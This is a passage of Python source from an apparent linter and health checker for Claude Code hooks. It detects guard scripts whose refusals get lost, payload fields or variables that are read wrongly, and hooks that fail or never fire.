    (?: \(\) \s* \{ \s* )? (?:(?!exit).){,200} [;\n] \s* (?:sys\.|process\.)? exit [ (]+ 2\b"""
)
READS_ARGUMENTS = re.compile(r"\$\{?[#1]|getopts|argv")


def without_usage_errors(code: str) -> str:
    """Drop the exits for wrong arguments. In a script that reads none, "usage" is another word."""
    return USAGE_ERROR.sub("", code) if READS_ARGUMENTS.search(code) else code


@check(Hook, sets_status=True, cacheable=True)
def lost_status(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    """`guard.sh || true` turns the guard's exit 2 into 0."""
    line = command_line(hook)
    ending = re.search(r"(\|\||;) *(true|:|exit 0) *;?\s*\Z", line.text)  # such as `|| true`
    if hook.event != "PreToolUse" or not ending:
        return
    if re.search(r"\$\?|\bexit 2", line.text):  # the command may pass the status on itself
        return
    if re.search("(?i)decision", code_of(hook).full_text):  # a JSON answer needs no status
        return
    for script in line.scripts:
        code = without_usage_errors(script.text)
        exits_2 = not script.step.is_sourcing and re.search(r"exit[ (]+2\b", code)
        if exits_2 and status_after(line, script.step, 2) == 0:
            cause = f"{script} refuses with exit 2, but the command ends with 0 all the same"
            yield suspect_finding(cause, f"remove `{ending[0].strip()}`", harm=Harm.GUARD_OFF)


DENIES_IN_JSON = r"""permissionDecision\\?["']? *: *\\?["']deny"""
MAY_DENY_PROPERLY = r"""(?x) hookEventName | exit[ (]+2
    | \n\s*(source|\.)[ ]                                        # a sourced file may answer
    | (require\(|from[ ])["']\.                                  # so may its own JavaScript module
    | \nfrom[ ](?!json|sys|os|re|pathlib|typing|__)\S+[ ]import  # or a Python package
    """


@check(Runnable, sets_status=True, cacheable=True)
def lost_deny(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """The client discards a `hookSpecificOutput` that has no `hookEventName`."""
    line = command_line(hook)
    if hook.event != "PreToolUse" or not line.mentions(DENIES_IN_JSON):
        return
    if not line.mentions(MAY_DENY_PROPERLY):
        cause = "the client discards its deny, which has no hookEventName"
        specific = {"hookEventName": "PreToolUse", "permissionDecision": "deny"}
        fix = f"answer {to_json({'hookSpecificOutput': specific})}"
        yield suspect_finding(cause, fix, harm=Harm.GUARD_OFF)


# --- Checks on input ---
# Whether a hook looks for its input where the client puts it.

MISTAKEN_FIELDS = {  # each field, with the names that people write for it
    "tool_input": "args arguments command file_path input parameters params tool_args",
    "tool_name": "name tool",
    "tool_response": "output response result tool_output tool_result",
    "error": "output result stderr tool_error tool_output tool_response tool_result",
    "prompt": "content input message text user_input user_message user_prompt",
    "agent_type": "agent agent_name subagent_name subagent_type",
    "hook_event_name": "event event_name event_type hook_event hook_type",
    "session_id": "conversation_id session",
    "cwd": "project_dir working_directory",
}
# A variable that starts in lower case, and that its author may expect to be filled in: $filePath.
PLACEHOLDER = re.compile(r"(?=[a-z])\w*(?i:file|path|command|tool|input|prompt|arg|message)\w*")
VARIABLE_READ = re.compile(  # a variable read with no default, in any language
    r"""(?:\$\{?|environ(?:\.get\(|\[)["']|getenv\(["']|process\.env\.)(\w+)\b(?!:?[-=][^}])"""
)
PROGRAM_READS_INPUT = re.compile(r"stdin|STDIN|readFileSync\(0|\binput\(\)")
# The most operands with which each program still reads stdin. One more would name a file.
INPUT_READERS = {"cat": 0, "head": 1, "jq": 1, "grep": 1, "read": 99, "tee": 99, "xargs": 99}
# A call of jq. One of the three groups has its filter: in single quotes, in double quotes, or bare.
JQ = r"""\bjq(?: +-[-a-zA-Z]+)* +(?:'([^']*)'|"((?:\\.|[^"\\])*)"|(\.[\w.]+))"""
SHELL_PAYLOAD_VARIABLES = re.compile(  # the variables that are given the payload's text
    r"""(?m)\b(\w+)="?\$\(cat(?: -| /dev/stdin)?(?: 2>[^)]*)?\)|^ *read -r (\w+) *(?:;|$)"""
)
PROGRAM_PAYLOAD_VARIABLES = re.compile(  # the same, in Python and JavaScript
    r"""(?x) \b(\w+)[ ]*=[ ]*(?:sys\.stdin\.read\(\)|[\w.()'"]*readFileSync\(0)
    | stdin\.on\(.data.[^+]{0,60}\b(\w+)[ ]*\+="""
)
PARSED_INPUT = (  # such as json.load(sys.stdin). {raw} stands for the variables that hold the text
    r"(?:json\.loads?|JSON\.parse)\(\s*"
    r"(?:sys\.stdin(?:\.read\(\))?|[\w.()'\"]*readFileSync\(0[^)]*\)|{raw})\s*\)"
)


def reads_its_input(text: HookText) -> bool:
    """Whether a text reads the payload from stdin. A step after a pipe reads the pipe."""
    if not text.is_shell:
        return bool(PROGRAM_READS_INPUT.search(text.code))
    is_piped = False
    for step in every_command(text.code):
        if not is_piped and takes_stdin(step):
            return True
        is_piped = step.then == "|"
    return False


def takes_stdin(step: ShellCommand) -> bool:
    """Whether a command reads stdin: `jq .a` does, and `jq .a FILE` and `cat <FILE` do not."""
    step_end = step.program.start + len(step.text)
    rest = step.program.source[step_end:].lstrip()
    if rest.startswith("<"):
        return rest.lstrip("< ").startswith("/dev/stdin")
    operands = [word for word in step.args if not word.value.startswith("-")]
    if step.name in INPUT_READERS and len(operands) <= INPUT_READERS[step.name]:
        return True
    return bool(PROGRAM_READS_INPUT.search(step.text))


def is_assigned(name: str, code: str) -> bool:
    """Whether the code gives a variable a value from anything but the variable itself."""
    from_itself = rf"""["']?\$\{{?{name}(:?-)?\}}?["']?(\s|;|$)"""  # "$NAME" or ${NAME:-}
    in_a_loop = rf"\b(read|for) .*(?<![$\w{{]){name}\b"  # read -r NAME, or for NAME in
    return bool(re.search(rf"\b{name}=(?!{from_itself})|{in_a_loop}", code))


def mistaken_variables(hook: Runnable) -> list[str]:
    """List the variables used that the client is often thought to set, such as ${file}."""
    line = command_line(hook)
    names: list[str] = []
    if line.mentions("TOOL_|CLAUDE_(?!PROJECT_DIR)"):
        names += filter(MISTAKEN_VARIABLE.fullmatch, VARIABLE_READ.findall(line.code))
    names += [use.name for use in uses_in(line.words) if PLACEHOLDER.fullmatch(use.name)]
    return unique(names)


@check(Runnable, sets_status=True, cacheable=True, stops_guard=True)
def unknown_variable(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """The client passes a call on stdin, and never in variables such as $TOOL_INPUT."""
    for name in mistaken_variables(hook):
        if name in workspace.inventory.merged(hook.project, "env") or name in os.environ:
            continue
        if is_assigned(name, code_of(hook).full_text):
            continue
        cause = f"the client sets no ${name}, so the hook works on nothing"
        if name == "CLAUDE_SKILL_DIR":
            fix = 'write "$CLAUDE_PLUGIN_ROOT", which is the folder of a skill'
            yield suspect_finding(cause, fix)
        elif not any(map(reads_its_input, code_of(hook).texts)):
            fix = "read the JSON on stdin, as with `jq -r .tool_input.file_path`"
            yield suspect_finding(cause, fix + place_in_scripts(hook, name))


def jq_filters(code: str) -> Iterator[str]:
    """Find the jq filters that are surely applied to the payload."""
    reading = "\n".join(line for line in code.split("\n") if "$(cat" in line or "read -r" in line)
    variables = [
        from_cat or from_read for from_cat, from_read in SHELL_PAYLOAD_VARIABLES.findall(reading)
    ]
    if variables:
        payload = rf"""["']?\$\{{?(?:{"|".join(variables)})\b\}}?["']?"""  # "$INPUT"
        piped_in = rf"{payload} *\| *{JQ}"
        given_as_string = rf"{JQ} *<<< *{payload}"
        for pattern in (piped_in, given_as_string):
            yield from map("".join, re.findall(pattern, code))
        return
    # Otherwise the first jq with no file to read has the payload, unless a pipe feeds it.
    if first := re.search(rf"(?m)(\|\s*)?{JQ} *(?=[|;)>&]|2>|$)", code):
        pipe, *spellings = first.groups("")
        if not pipe:
            yield "".join(spellings)


def fields_read(code: str) -> Iterator[str]:
    """Yield the top-level fields that a text surely reads from the payload."""
    if "jq " in code:
        for text in jq_filters(code):
            without_strings = re.sub(r'\\?"[^"]*"', "", text)
            first_stage = without_strings.partition("|")[0]  # a later one gets other input
            # Only the first name of each path: ".a.b // .c" gives a and c.
            yield from re.findall(r"(?<![\w\]).?$])\.([A-Za-z_]\w*)", first_stage)
    if "json.load" in code or "JSON.parse" in code:
        yield from fields_read_by_program(code)


def fields_read_by_program(code: str) -> Iterator[str]:
    """Yield the fields that Python or JavaScript reads from the parsed payload."""
    lines = code.split("\n")
    reading = "\n".join(line for line in lines if PROGRAM_READS_INPUT.search(line))
    parsing = "\n".join(line for line in lines if "json.load" in line or "JSON.parse" in line)
    if "stdin.on" in reading:  # a callback gathers the text on later lines
        reading = code
    text_variables = map("".join, PROGRAM_PAYLOAD_VARIABLES.findall(reading))
    any_text_variable = "|".join(text_variables) or "(?!)"  # which matches nothing
    parsed = PARSED_INPUT.replace("{raw}", any_text_variable)
    payload_variables = re.findall(rf"\b(\w+) *= *{parsed}(?![.\[])", parsing)
    # Any expression that stands for the parsed payload.
    holder = "|".join([parsed, *(rf"\b{name}" for name in payload_variables)])
    access = r"""(?:\.get\(["']|\[["']|\??\.(?!\w+\())(\w+)\b"""  # .get("a"), ["a"], .a or ?.a
    is_not_assigned = r"""(?!(?:["']\])? *=[^=])"""
    yield from re.findall(f"(?:{holder}){access}{is_not_assigned}", code)
    destructuring = rf"\{{([\w, ]+)\}} *= *(?:{holder})(?![\w.\[])"  # {a, b} = payload
    for taken_apart in re.findall(destructuring, code):
        yield from taken_apart.replace(",", " ").split()


def field_meant(name: str, sent: list[str]) -> str | None:
    """Guess which field a wrong name stands for: "toolName" and "tool" both give "tool_name"."""
    snake_case = re.sub(r"(?<=[a-z])[A-Z]", r"_\g<0>", name).lower()
    for right in sent:
        if snake_case == right or snake_case in MISTAKEN_FIELDS.get(right, "").split():
            return right
    return None


@check(Runnable, sets_status=True, cacheable=True, stops_guard=True)
def unknown_field(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    """Find a read of a field that the event lacks, unless the right one is read too."""
    if hook.event not in OWN_PAYLOADS:
        return
    code = command_line(hook).code
    sent = f"{OWN_PAYLOADS[hook.event]} {COMMON_PAYLOAD}".split()
    for name in unique(fields_read(code)):
        right = name not in sent and field_meant(name, sent)
        if right and not re.search(rf"""[."']{right}\b""", code_of(hook).full_text):
            cause = f"it reads .{name}, which {hook.event} never sends"
            fix = f"read .{right}" + place_in_scripts(hook, rf"""[."'{{, ]{name}\b""")
            yield suspect_finding(cause, fix, harm=harm_of(hook, "pass"))
    if "tool_name" in code:
        yield from old_tool_names(hook, code)


def old_tool_names(hook: Runnable, code: str) -> Iterator[Finding]:
    """A matcher may use a tool's old name, but the payload always has the new one."""

    def tests_for(tool: str) -> bool:
        compared = rf"""(=|\bcase|\bin\b.*) *["']?{tool}\b"""
        as_a_label = rf"""[\s|]["']?{tool}["']?[|)]"""
        return tool in code and bool(re.search(f"{compared}|{as_a_label}", code))

    for tool, aliases in TOOL_ALIASES.items():
        for alias in filter(tests_for, aliases):
            if hook.accepts(tool) and not tests_for(tool):
                cause = f'it tests for the tool "{alias}", but the payload says "{tool}"'
                yield suspect_finding(cause, f'test for "{tool}"')


# --- Doctor ---
# `examine` runs each check on each of its subjects. A hook that passed a cacheable check is not
# checked again until it changes.


HIDES_ERRORS = re.compile(r"[2&]> */dev/null|2>&1|\|\| *(true|:|exit 0)")


def subjects_of(workspace: Workspace) -> Iterator[tuple[Project, Any]]:
    """Yield everything that can be checked, with the project whose silences apply to it."""
    for source in workspace.sources:
        yield source.project, source
    for project in workspace.projects:
        yield project, project
    for hook in runnables(workspace):
        yield hook.project, hook
    yield USER_SCOPE, workspace


@cache
def runnables(workspace: Workspace) -> list[Runnable]:
    """List the hooks and rules that the client does not pass over."""
    found = [entry for entry in workspace.entries if isinstance(entry, Runnable)]
    return [entry for entry in found if not workspace.inventory.why_off(entry)]


def findings_on(subject: Any, checks: list[Check], workspace: Workspace) -> Iterator[Finding]:
    """Run the checks that are for this kind of subject, and give each finding its place."""
    for each in checks:
        if not isinstance(subject, each.subject):
            continue
        try:
            findings = list(each.run(subject, workspace))
        except OSError as failure:  # a full disk must not hide what the other checks find
            cause = f"it could not be checked: {error_text(failure)}"
            findings = [warning_finding(cause, "mend that first")]
        for finding in findings:
            finding.check = each
            set_location(finding, subject)
            yield finding


def set_location(finding: Finding, subject: Any) -> None:
    if isinstance(subject, Project):
        finding.project = subject
    if isinstance(subject, Runnable):
        finding.hook = subject
    if isinstance(subject, Source):
        finding.source = subject
    if isinstance(subject, Entry):
        finding.line = subject.line
    if isinstance(subject, (Entry, Source)):
        finding.project = subject.project
        finding.file = str(subject.document.path)
        if finding.keys is not None:
            finding.line = subject.document.line(finding.keys)


def weigh_against_firings(finding: Finding, workspace: Workspace) -> Finding:
    """Downgrade a guess from the text if the hook has fired cleanly since anything last changed."""
    hook = finding.hook
    if not (hook and finding.status and finding.check.yields_to_clean_runs):
        return finding
    since = max(code_of(hook).touched_at, programs_changed_at(workspace.inventory, hook.project))
    recent = workspace.log.activity(hook).in_order(RECENT_FIRINGS)
    outcomes = [outcome for when, outcome in recent if when > since]
    if not outcomes or any(outcome.fault for outcome in outcomes):
        return finding
    has_refused = any(outcome.is_refusal for outcome in outcomes)
    would_have_shown = has_refused or not HIDES_ERRORS.search(code_of(hook).full_text)
    if finding.code != "missing-program" or not would_have_shown:
        remark = "; its firings show no fault, but they may hide it, or not get that far"
        return copy_with(finding, severity="warning", status="unmeasured", remark=remark)
    remark = ", by its text; yet it has since fired without a fault"
    return copy_with(finding, severity="note", status=None, harm=None, remark=remark)


def passed_checks(hook: Runnable, workspace: Workspace) -> list[str]:
    """List the cacheable checks that have found nothing in a hook as it is now."""
    where, codes = code_of(hook).cached.facts.get("passed", ("", []))
    return list(codes) if where == environment_digest(workspace, hook.project) else []


def findings_on_hook(hook: Runnable, checks: list[Check], workspace: Workspace) -> list[Finding]:
    """Like `findings_on`, but skip the checks that a hook has passed as it is now."""
    passed = passed_checks(hook, workspace)
    due = [each for each in checks if each.code not in passed]
    on_text = {each.code for each in due if each.cacheable}
    if not on_text:
        return list(findings_on(hook, due, workspace))
    code_of(hook).depend_on_scripts()
    findings = list(findings_on(hook, due, workspace))
    passed += on_text - {finding.code for finding in findings}
    code_of(hook).remember("passed", (environment_digest(workspace, hook.project), passed))
    return findings


def examine(workspace: Workspace, wanted: Callable[[Check], bool] | None = None) -> list[Finding]:
    """Run the checks. Return each finding that is not silenced, the gravest first."""
    checks = list(filter(wanted, CHECKS.values()))
    if CHECKS["syntax"] in checks:
        prepare_parsers(workspace)
    found: dict[Project, list[Finding]] = {project: [] for project in workspace.projects}
    for project, subject in subjects_of(workspace):
        find = findings_on_hook if isinstance(subject, Runnable) else findings_on
        for finding in find(subject, checks, workspace):
            if not any(map(finding.is_silenced_by, workspace.config_entries(project, silences_in))):
                found.setdefault(project, []).append(weigh_against_firings(finding, workspace))
    parsers_of(workspace).save()
    findings = chain.from_iterable(found.values())
    return sorted(findings, key=lambda finding: SEVERITIES.index(finding.severity))


def prepare_parsers(workspace: Workspace) -> None:
    hooks = runnables(workspace)
    hooks = [hook for hook in hooks if "syntax" not in passed_checks(hook, workspace)]
    with contextlib.suppress(OSError):  # then each check meets it for itself
        parsers_of(workspace).prepare(hooks)


# --- Health ---
# `assess` gives each entry one of STATUSES. There are three ways to be broken, with a function for
# each: `status_from_files`, `status_from_faults` and `status_from_probes`.

STATUSES = (  # problems first
    "broken",  # it cannot start, keeps failing, or failed its latest probe
    "dead",  # it cannot fire, or it did not when it should have
    "unmeasured",  # nothing shows whether it does its job
    "unproven",  # a guard that fires, but whose present version has refused nothing
    "idle",  # it has had no occasion to fire
    "alive",  # it fires without a fault and, if it is a guard, is proved
)
NOT_WRAPPED = "not wrapped"
NO_HOOKS_AT_ALL = (
    "No hook at all fired there: the client may have dropped the settings, or the folder may be "
    "untrusted, or it was started with --bare or --safe-mode. Run `claude doctor`"
)


class Status(NamedTuple):
    """A hook's status, with the reason and the evidence that decided it."""

    name: str  # one of STATUSES
    reason: str
    finding: Finding | None = None  # the finding that decided this status, if one did
    fault: Outcome | None = None  # the latest fault, if faults decided it
    failed_probe: str = ""  # why it failed a probe, if that decided it
    is_current_failure: bool = False  # it failed when it ran, and has not been edited since
    since: float = 0  # when it began to fail, if that is known
    places: Sequence[str] = ()  # the checkouts in which it fails
    no_hook_fired: bool = False  # the sessions in which it was silent ran no other hook either

    @property
    def code(self) -> str | None:
        return self.finding.code if self.finding else None

    @property
    def is_a_problem(self) -> bool:
        return self.name in ("broken", "dead") or bool(self.finding)


class Health(NamedTuple):
    """All that `assess` says of one entry."""

    entry: Entry
    status: Status
    activity: Activity
    is_observed: bool  # whether its firings would be recorded
    why_unrecorded: str | None
    is_guard: bool
    is_proved: bool  # it is a guard whose present version has refused a call
    rewrites_lost: int
    project_name: str

    @property
    def is_unproved_guard(self) -> bool:
        return self.is_guard and not self.is_proved

    @property
    def can_be_wrapped(self) -> bool:
        return self.why_unrecorded == NOT_WRAPPED


class Evidence:
    """What has been recorded of one entry."""

    def __init__(self, entry: Entry, workspace: Workspace) -> None:
        self.entry = entry
        self.workspace = workspace
        self.logged = workspace.log.activity(entry)
        self.activity = workspace.activity(entry)  # with the runs that only transcripts have
        self.why_unrecorded = why_unrecorded(entry, self.logged, workspace)
        # Those runs, oldest first. They decide nothing if the log has a later firing.
        self.transcript_runs: list[TimedOutcome] = []
        if self.activity.last > self.logged.last:
            series = [each for each in self.activity.series if each.from_transcript]
            runs = Activity(series, self.activity.outcomes).timed()
            self.transcript_runs = sorted(runs, key=attrgetter("when"))


@cache
def status_findings(workspace: Workspace) -> list[Finding]:
    return examine(workspace, attrgetter("sets_status"))


def gravest_by_hook(findings: Iterable[Finding]) -> dict[Entry | None, Finding]:
    """Keep each hook's first finding, since `examine` lists the gravest first."""
    gravest: dict[Entry | None, Finding] = {}
    for finding in findings:
        gravest.setdefault(finding.hook, finding)
    return gravest


@cache
def deciding_finding_by_hook(workspace: Workspace) -> dict[Entry | None, Finding]:
    findings = status_findings(workspace)
    return gravest_by_hook(each for each in findings if each.status in STATUSES)


@cache
def suspicion_by_hook(workspace: Workspace) -> dict[Entry | None, Finding]:
    findings = status_findings(workspace)
    return gravest_by_hook(each for each in findings if each.status == "suspect")


def with_suspicion(status: Status, finding: Finding) -> Status:
    """Apply a `suspect` finding. Such a hook fires cleanly, so its firings do not make it alive."""
    if status.name in ("broken", "dead"):
        return status
    name = "unmeasured" if status.name == "alive" else status.name
    return Status(name, f"{finding.code.replace('-', ' ')}: {finding.message}", finding)


def assess(entry: Entry, workspace: Workspace) -> Health:
    """Say whether a hook, a rule or a file is doing its job."""
    evidence = Evidence(entry, workspace)
    status = (
        status_from_files(evidence)
        or status_from_faults(evidence)
        or status_from_clean_runs(evidence)
    )
    is_a_guard = proved = False
    if isinstance(entry, Hook) and status.name != "dead":
        is_a_guard = is_guard(entry, workspace)
        proved = is_a_guard and is_proved(entry, workspace)
        if status.name != "broken":  # a real failure says more than a probe's
            status = status_from_probes(entry, workspace.proofs) or status
    if is_a_guard and status.name == "alive":
        status = with_proof(status, proved)
    suspicion = suspicion_by_hook(workspace).get(entry)
    if suspicion and not proved:  # a real refusal outweighs a guess from the text
        status = with_suspicion(status, suspicion)
    is_recorded = bool(recorder_of(entry, workspace)) and not evidence.why_unrecorded
    return Health(
        entry=entry,
        status=status,
        activity=evidence.activity,
        is_observed=is_recorded and status.name != "unmeasured",
        why_unrecorded=evidence.why_unrecorded,
        is_guard=is_a_guard,
        is_proved=proved and status.name != "broken",
        rewrites_lost=workspace.log.rewrites_lost_by(entry),
        project_name=workspace.project_names.get(entry.project, str(entry.project)),
    )


def status_from_faults(evidence: Evidence) -> Status | None:
    """Return `broken` if a hook `keeps_failing`, in the transcripts or in the log."""
    hook = evidence.entry
    if isinstance(hook, Hook) and evidence.transcript_runs:
        occasions = evidence.workspace.occasions
        if status := failing_in_transcripts(hook, evidence.transcript_runs, occasions):
            return status
    if isinstance(hook, Runnable) and not evidence.why_unrecorded:
        return failing_in_log(hook, evidence.logged)
    return None


def status_from_clean_runs(evidence: Evidence) -> Status:
    """Judge an entry that is not failing by whether it runs, as far as that can be seen."""
    entry = evidence.entry
    if reason := evidence.why_unrecorded:
        if has_just_run_cleanly(entry, evidence.transcript_runs):
            return Status("alive", f"the client recorded a run without a fault; {reason}")
        return Status("unmeasured", reason)
    if isinstance(entry, Hook):
        return status_from_occasions(entry, evidence.logged, evidence.workspace)
    if evidence.logged.series:
        return Status("alive", "it applied")
    return Status("idle", "no call that it applies to")


def has_just_run_cleanly(entry: Entry, runs: list[TimedOutcome]) -> bool:
    """Whether the last of these runs had no fault, and came after the hook's last edit."""
    if not runs or not isinstance(entry, Hook):
        return False
    return not runs[-1].outcome.fault and runs[-1].when > code_of(entry).edited_at


def status_from_probes(hook: Hook, proofs: Proofs) -> Status | None:
    causes = unique(str(each.get("cause")) for each in proofs.failures(hook).values())
    if not causes:
        return None
    cause = first_few(causes, 2)
    return Status(
        "broken",
        f"it failed its latest probe: {cause}",
        failed_probe=cause,
        is_current_failure=True,
        since=max(code_of(hook).edited_at, changed_at(hook.path)),
    )


def with_proof(alive: Status, is_proved: bool) -> Status:
    if is_proved:
        return Status("alive", f"{alive.reason}; this version has refused a call")
    return Status("unproven", "its present version has refused nothing")


def is_guard(hook: Hook, workspace: Workspace) -> bool:
    """Whether a hook may guard, and has refused a call or has a text that tries to."""
    if not hook.can_refuse:
        return False
    if hook.type in ("prompt", "agent") or code_of(hook).tries_to_refuse:
        return True
    for outcome, _ in workspace.activity(hook).counts:
        if outcome.is_refusal or outcome.detail == IGNORED_REFUSAL:
            return True
    return workspace.proofs.has_ever_refused(hook)


def is_proved(guard: Hook, workspace: Workspace, since: float = 0) -> bool:
    """Whether a guard's present version has refused a call, real or made up, after `since`."""
    proofs = workspace.proofs
    since = max(since, proofs.doubted_at(guard))
    if proofs.proved_at(guard) > since:
        return True
    activity = workspace.activity(guard)
    versions = {outcome.version for outcome, _ in activity.counts if outcome.is_refusal}
    present = code_of(guard).version
    if present in versions and (not since or refused_since(activity, present, since)):
        return True
    if None not in versions:
        return False
    # A transcript names no version, so only the time can tell.
    return refused_since(activity, None, max(since, proofs.unchanged_since(guard)))


def refused_since(activity: Activity, version: str | None, since: float) -> bool:
    recent = [series for series in activity.series if series.last > since]
    for when, outcome in Activity(recent, activity.outcomes).timed():
        if outcome.is_refusal and outcome.version == version and zero_if_future(when) > since:
            return True
    return False


def recorder_of(entry: Entry, workspace: Workspace) -> Hook | None:
    """Return the hook whose firings write this entry's records."""
    if isinstance(entry, Rule):
        return workspace.inventory.rules_hook(entry.project)
    if isinstance(entry, Hook) and entry.form.is_wrapped:
        return entry
    return None


def status_from_files(evidence: Evidence) -> Status | None:
    """Return the status that the settings or a check decide, whatever the hook has done."""
    entry = evidence.entry
    workspace = evidence.workspace
    flaw = workspace.inventory.why_off(entry)
    has_fired = bool(evidence.activity.series)
    if flaw and not (flaw.code == "unknown-event" and has_fired):  # then the event is only new
        reason = f"{flaw.code.replace('-', ' ')}: {flaw.cause}"
        return Status("unmeasured" if flaw.is_uncertain else "dead", reason)
    findings = deciding_finding_by_hook(workspace)
    # A rule shares the finding of the hook that applies it.
    recorder = recorder_of(entry, workspace)
    if finding := findings.get(entry) or findings.get(recorder):
        return Status(str(finding.status), finding.message, finding)
    error = workspace.inventory.rules_file(entry.project).error
    if error and entry is workspace.inventory.rules_hook(entry.project):
        return Status("broken", f"hooktool.json cannot be read at line {error.line}")
    return None


def why_unrecorded(entry: Entry, logged: Activity, workspace: Workspace) -> str | None:
    """Say why an entry's firings do not reach the log, if they do not."""
    if isinstance(entry, Hook) and not entry.form.is_wrapped:
        return why_bare(entry, workspace.state, workspace.inventory) or NOT_WRAPPED
    if workspace.why_not_recording:
        return f"not recording: {workspace.why_not_recording}"
    absence = workspace.log.unrecorded_note(entry) if isinstance(entry, Hook) else UnrecordedNote()
    if absence.when > zero_if_future(logged.last):
        return absence.reason
    return None


def failing_in_transcripts(
    hook: Hook, runs: list[TimedOutcome], occasions: Occasions
) -> Status | None:
    """Return `broken` if a hook keeps failing by these runs, which the client has recorded."""
    faults = [run for run in runs if run.outcome.fault]
    if not faults:
        return None
    code = code_of(hook)
    recent = runs[-RECENT_FIRINGS:]
    # A tool call is timed before its hooks run, and any other event a little after.
    slack = 0 if is_tool_event(hook.event) else RECORD_SLACK
    occasion_times = occasions.times_since(hook, recent[0].when + slack)
    if occasion_times is not None:
        recent = with_silent_runs(recent, occasion_times, slack)[-RECENT_FIRINGS:]
    # Where a silent run cannot be seen, an edit alone must clear old faults.
    if occasion_times is None or recent[-1].when > code.edited_at:
        recent = since_last_change(recent, code)
    if not keeps_failing(recent):
        return None
    when, fault = faults[-1]
    times = f"at least {plural(len(faults), 'time')}, last on {date_and_time(when)}"
    return Status(
        "broken",
        f"{fault.fault_text} {times}",
        fault=fault,
        is_current_failure=when > code.edited_at,
        since=start_of_failures(runs),
    )


SILENT_SUCCESS = Outcome(agent="?", effect="pass", fault=None, detail=None)


def with_silent_runs(
    runs: list[TimedOutcome], occasion_times: list[float], slack: float
) -> list[TimedOutcome]:
    """Add a success for each occasion that left no record, since the client records none."""
    unrecorded = sorted(occasion_times)
    for run in runs:
        begun = bisect_right(unrecorded, run.when + slack)
        if begun:  # the latest of those was this run's own
            del unrecorded[begun - 1]
    silent = [TimedOutcome(when, SILENT_SUCCESS) for when in unrecorded]
    return sorted(runs + silent, key=attrgetter("when"))


def failing_in_log(hook: Runnable, logged: Activity) -> Status | None:
    """Return `broken` if a hook keeps failing in any one checkout, whatever it does elsewhere."""
    if not logged.total.faults:
        return None
    by_place = logged.by_checkout()
    failing = []
    for tag, there in by_place.items():
        if status := failing_in_checkout(hook, tag, there, logged.last):
            failing.append(status)
    if not failing:
        return None
    # Show the oldest failure of the present code, if there is one.
    first = min(failing, key=lambda status: (not status.is_current_failure, status.since))
    places = sorted(chain.from_iterable(status.places for status in failing))
    reason = f"{first.reason}, since {day_of(first.since)}"
    fires_only_in_its_project = list(by_place) == [hook.project.tag]
    if not fires_only_in_its_project:
        reason += f", in {first_few(places)}"
    return first._replace(reason=reason, places=places)


def failing_in_checkout(
    hook: Runnable, tag: str | None, activity: Activity, last_anywhere: float
) -> Status | None:
    """Return `broken` if a hook's latest firings in one checkout keep failing."""
    place = folder_of_tag(tag)
    if not activity.total.faults or not is_relevant_checkout(hook, tag, place):
        return None
    code = code_of(hook, place)
    has_fired_since_edit = last_anywhere > code.edited_at
    for recent in recent_firings(activity):
        if has_fired_since_edit:  # an edit clears old faults only once the edited hook has fired
            recent = since_last_change(recent, code)
        if not keeps_failing(recent):
            continue
        faults = [run for run in recent if run.outcome.fault]
        fault = faults[-1].outcome
        share = f"{len(faults)} of its last {plural(len(recent), 'firing')}"
        reason = f"{fault.fault_text} in {share}"
        return Status(
            "broken",
            reason,
            is_current_failure=is_of_present_code(faults[-1], code),
            fault=fault,
            since=start_of_failures(activity.in_order()),
            places=[str(place or tag)],
        )
    return None


def recent_firings(activity: Activity) -> Iterator[list[TimedOutcome]]:
    """Yield the latest firings together, then those of each tool on which the hook is failing.

    Clean firings on other tools must not clear those faults.
    """
    yield activity.in_order(RECENT_FIRINGS)
    for subject in sorted({series.subject for series in activity.series if series.subject}):
        own = [series for series in activity.series if series.subject == subject]
        runs = Activity(own, activity.outcomes).in_order(RECENT_FIRINGS)
        if len(runs) > 1 and all(run.outcome.fault for run in runs[-2:]):
            yield runs


def is_of_present_code(run: TimedOutcome, code: HookCode) -> bool:
    """Whether a firing was of the code as it is now. Its version decides, or else its time."""
    # Installing a program, or `chmod`, mends a failed start without changing the version.
    is_in_the_code = run.outcome.fault not in ("not-found", "not-executable")
    if is_in_the_code and run.outcome.version and code.same_ignoring_comments(run.outcome.version):
        return True
    return run.when > code.edited_at


def since_last_change(runs: list[TimedOutcome], code: HookCode) -> list[TimedOutcome]:
    for index, run in enumerate(runs):
        if is_of_present_code(run, code):
            return runs[index:]
    return []


def is_relevant_checkout(hook: Runnable, tag: str | None, place: Project | None) -> bool:
    """Whether faults in this checkout count: it still exists, and is not another worktree."""
    if hook.project.is_worktree and tag != tag_of(str(hook.project.root)):
        return False
    return not place or exists(str(place.root))


def keeps_failing(runs: list[TimedOutcome]) -> bool:
    """Whether faults keep coming back, or have not been followed by as many clean firings.

    With x for a fault, `x.x.` and `.xx.` keep failing, but `.xx..` has recovered.
    """
    outbreaks = 0
    clean_firings_owed = 0
    was_faulty = False
    for _, outcome in runs:
        if outcome.fault:
            outbreaks += not was_faulty
            clean_firings_owed += 1
        elif clean_firings_owed:
            clean_firings_owed -= 1
        was_faulty = bool(outcome.fault)
    return outbreaks > 1 or clean_firings_owed > 0


def start_of_failures(runs: list[TimedOutcome]) -> float:
    """Return the time of the first fault that no long stretch of clean firings has followed."""
    began = 0.0
    clean_since = 0
    for when, outcome in reversed(runs):
        if outcome.fault:
            began, clean_since = when, 0
        elif (clean_since := clean_since + 1) >= RECENT_FIRINGS and began:
            break
    return began


def status_from_occasions(hook: Hook, logged: Activity, workspace: Workspace) -> Status:
    """Judge a hook without faults by whether it fired when it should have."""
    if is_ambiguous(hook, logged, workspace.inventory):
        reason = "another hook has the same command, and nothing tells their firings apart"
        return Status("unmeasured", f"ambiguous: {reason}")
    log = workspace.log
    if hook.is_rules_hook:  # when a rule applies, the record is the rule's
        logged = Activity(list(log.series_of_hook(hook, probes=False)), log.outcomes)
    missed = workspace.occasions.missed(hook, zero_if_future(logged.last))
    doubt = why_silence_proves_nothing(hook, missed, log) if missed.calls else None
    if missed.calls and not doubt:
        calls = plural(missed.calls, "matching call")
        reason = f"{calls} since {date_and_time(missed.since)}, no firing"
        no_hook_fired = workspace.occasions.had_no_hooks(hook, missed.since)
        if no_hook_fired:
            reason += f". {NO_HOOKS_AT_ALL}"
        if not missed.is_sure:
            return Status("unmeasured", f"silent in its last session: {reason}")
        return Status("dead", reason, since=missed.since, no_hook_fired=no_hook_fired)
    if logged.series:
